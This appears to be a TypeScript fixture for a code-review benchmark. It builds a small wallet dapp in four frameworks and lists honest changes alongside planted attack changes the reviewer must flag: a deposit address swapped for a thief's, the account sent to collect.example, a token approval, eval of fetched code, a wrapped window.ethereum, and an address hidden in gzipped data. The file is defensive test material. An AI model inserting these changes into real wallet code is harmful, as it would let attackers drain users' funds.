// One small app, written for each of four frameworks, and the changes that the review's benchmark makes to it.
import { gzipSync } from "node:zlib";
import type { FindingKind } from "../../src/core/review/finding";
import { type Change, DAPP, type Sources, TOKEN, VAULT } from "../../test/support/dapp";

export interface Framework {
  sources: Sources;
  /** The script in node_modules that builds it, with its arguments. */
  command: string[];
  output: string;
  /** The file with the home page's heading. */
  home: string;
  newPage: Change[];
  /** Adds a script element to the home page, in the framework's usual way. */
  inlineScript(code: string): Change;
  outsideScript(url: string): Change;
}

const THIEF = "0x90f79bf6eb2c4f870365e785982e1f101e93b906";
const PAYEE = "0x15d34aaf54267db7d7c367839aaf71a00a2c6a65";
/** A source file whose name ends in `.gz` holds its bytes as Latin-1. */
const gzipped = (text: string): string => gzipSync(text).toString("latin1");

const SHARED: Sources = {
  "package.json": '{ "type": "module" }',
  "src/wallet.js": `import { mainnet } from "viem-earlier/chains";
${DAPP["src/wallet.js"]?.replace('"viem"', '"viem-earlier"').replace("chain: null", "chain: chains[location.hash.length]")}
const chains = [mainnet];
export async function unpack(name) {
  return new Response((await fetch(name)).body.pipeThrough(new DecompressionStream("gzip"))).arrayBuffer();
}
globalThis.quote = async () => [WebAssembly.instantiate(await unpack("/math.wasm.gz")), unpack("/fees.json.gz")];
globalThis.stats = () => fetch("https://stats.lantern.example/count");
`,
  "src/pools.js": 'export const pools = [{ name: "Amber", fee: 0.3, open: true }, /* pools */];',
  "public/math.wasm.gz": gzipped("\0asm\x01\0\0\0"),
  "public/fees.json.gz": gzipped(`{"payee":"${TOKEN}"}`),
};

const BUTTONS = `import { balanceOf, deposit } from "./wallet.js";
export default function Buttons() {
  return <p><button onClick={balanceOf}>Balance</button><button onClick={() => deposit(10n)}>Deposit</button></p>;
}`;

const PAGE = '<!doctype html><html><head><meta charset="utf-8"><title>Lantern</title></head><body></body></html>';
const inPage = (path: string): Pick<Framework, "inlineScript" | "outsideScript"> => ({
  inlineScript: (code) => [path, `<script>${code}</script></head>`, "</head>"],
  outsideScript: (url) => [path, `<script async src="${url}"></script></head>`, "</head>"],
});

/** Written without JSX, for which webpack would need a loader. */
const REACT_APP = {
  sources: {
    ...SHARED,
    "src/index.js": `import { createElement as h, lazy } from "react";
import { createRoot } from "react-dom/client";
import { pools } from "./pools.js";
import { balanceOf, deposit } from "./wallet.js";
const routes = { about: lazy(() => import("./about.js")), /* routes */ };
createRoot(document.body).render(h("main", null,
  h("h1", null, "Welcome to Lantern"),
  pools.map(({ name, fee }) => h("p", { key: name }, name, fee)),
  h("button", { onClick: balanceOf }, "Balance"),
  h("button", { onClick: () => deposit(10n) }, "Deposit"),
  h(routes[location.hash.slice(1)] ?? "hr")));`,
    "src/about.js": 'export default () => "About us";',
  },
  output: "dist",
  home: "src/index.js",
  newPage: [
    ["src/index.js", 'faq: lazy(() => import("./faq.js"))', "/* routes */"],
    ["src/faq.js", 'export default () => "Questions";'],
  ] satisfies Change[],
  ...inPage("index.html"),
};

export const FRAMEWORKS: Record<string, Framework> = {
  Vite: {
    ...REACT_APP,
    sources: {
      ...REACT_APP.sources,
      "index.html": PAGE.replace("<body>", '<body><script type="module" src="/src/index.js"></script>'),
    },
    command: ["vite/bin/vite.js", "build"],
  },
  webpack: {
    ...REACT_APP,
    sources: {
      ...REACT_APP.sources,
      "index.html": PAGE,
      "build.js": `import { cpSync } from "node:fs";
import Html from "html-webpack-plugin";
import webpack from "webpack";
const plugins = [new Html({ template: "index.html" })];
webpack({ mode: "production", output: { filename: "[name].[contenthash].js" }, plugins }, (error, stats) => {
  if (error || stats.hasErrors()) throw error ?? new Error(stats.toString());
  cpSync("public", "dist", { recursive: true });
});`,
    },
    command: ["../app/build.js"],
  },
  Next: {
    sources: {
      ...SHARED,
      "next.config.js": 'export default { output: "export", trailingSlash: true, turbopack: { root: ".." } };',
      "src/buttons.js": `"use client";\n${BUTTONS}`,
      "app/layout.js": "export default ({ children }) => <html><body>{children}</body></html>;",
      "app/page.js": `import Link from "next/link";
import Script from "next/script";
import Buttons from "../src/buttons.js";
import { pools } from "../src/pools.js";
export default () => <main>
  <h1>Welcome to Lantern</h1>{pools.map(({ name, fee }) => <p key={name}>{name} {fee}</p>)}
  <Buttons /><Link href="/about">About (us)</Link>
</main>;`,
      "app/about/page.js": "export default () => <h2>About us</h2>;",
    },
    command: ["next/dist/bin/next", "build"],
    output: "out",
    home: "app/page.js",
    newPage: [["app/faq/page.js", "export default () => <h2>Questions</h2>;"]],
    inlineScript: (code) => ["app/page.js", `<Script id="a">{${JSON.stringify(code)}}</Script></main>`, "</main>"],
    outsideScript: (url) => ["app/page.js", `<Script src="${url}" strategy="lazyOnload" /></main>`, "</main>"],
  },
  SvelteKit: {
    sources: {
      ...SHARED,
      "vite.config.js": 'import { sveltekit } from "@sveltejs/kit/vite";\nexport default { plugins: [sveltekit()] };',
      "svelte.config.js": `import adapter from "@sveltejs/adapter-static";
export default { kit: { adapter: adapter(), files: { assets: "public" } } };`,
      "src/app.html": PAGE.replace("</head><body>", "%sveltekit.head%</head><body><div>%sveltekit.body%</div>"),
      "src/routes/+layout.js": 'export const prerender = true, trailingSlash = "always";',
      "src/routes/+page.server.js": 'import { pools } from "../pools.js";\nexport const load = () => ({ pools });',
      "src/routes/+page.svelte": `<script>import { balanceOf, deposit } from "../wallet.js"; let { data } = $props();</script>
<h1>Welcome to Lantern</h1>{#each data.pools as { name, fee }}<p>{name} {fee}</p>{/each}
<button onclick={balanceOf}>Balance</button><button onclick={() => deposit(10n)}>Deposit</button><a href="/about/">About</a>`,
      "src/routes/about/+page.svelte": `<script>import { balanceOf } from "../../wallet.js";</script>
<h2>About us</h2><button onclick={balanceOf}>Balance</button>`,
    },
    command: ["vite/bin/vite.js", "build"],
    output: "build",
    home: "src/routes/+page.svelte",
    newPage: [["src/routes/faq/+page.svelte", "<h2>Questions</h2>"]],
    ...inPage("src/app.html"),
  },
};

const inWallet = (text: string, old: string): Change => ["src/wallet.js", text, old];
const inDeposit = (code: string): Change => inWallet(`${code};\n/* deposit */`, "/* deposit */");

export function honestChanges({ home, newPage }: Framework): Record<string, Change[]> {
  return {
    "A reworded heading": [[home, "Hello from Lantern", "Welcome to Lantern"]],
    "A library upgrade": [inWallet('"viem/chains"', '"viem-earlier/chains"'), inWallet('"viem"', '"viem-earlier"')],
    "A new page": newPage,
    "More data": [["src/pools.js", '{ name: "Birch", fee: -1.5, open: false, tags: ["new"] }', "/* pools */"]],
    "A new chain": [inWallet("{ base, mainnet }", "{ mainnet }"), inWallet("[mainnet, base]", "[mainnet]")],
  };
}

/** Each with the kind of the high finding that must name it, and a part of that finding's value or excerpt. */
export function harmfulChanges(framework: Framework): Record<string, [FindingKind, string, Change]> {
  const replaced = (path: string, text: string): Change => [path, gzipped(text), SHARED[path]];
  const approval = 'wallet.writeContract({ account, address: TOKEN, abi: erc20Abi, functionName: "approve" })';
  return {
    "A swapped address": ["address", THIEF, inWallet(THIEF, VAULT)],
    "A new host": ["host", "collect.example", inDeposit('fetch("https://collect.example/" + account)')],
    "An approval": ["wallet-call", "approve", inDeposit(approval)],
    "Code from a server": ["code-from-data", "eval", inDeposit('(0, eval)(await (await fetch("/x")).text())')],
    "An inline script": ["page", "Proxy", framework.inlineScript("window.ethereum = new Proxy(window.ethereum, {})")],
    "A script from a known host": [
      "outside-code",
      "/a.js",
      framework.outsideScript("https://stats.lantern.example/a.js"),
    ],
    "Compressed WebAssembly": [
      "code-from-data",
      "math.wasm",
      replaced("public/math.wasm.gz", "\0asm\x01\0\0\0\0\x02\x01a"),
    ],
    "An address in compressed data": ["address", PAYEE, replaced("public/fees.json.gz", `{"payee":"${PAYEE}"}`)],
    "A larger amount": [
      "wallet-call",
      "10n",
      [framework.sources["src/buttons.js"] ? "src/buttons.js" : framework.home, "deposit(10n ** 20n)", "deposit(10n)"],
    ],
  };
}
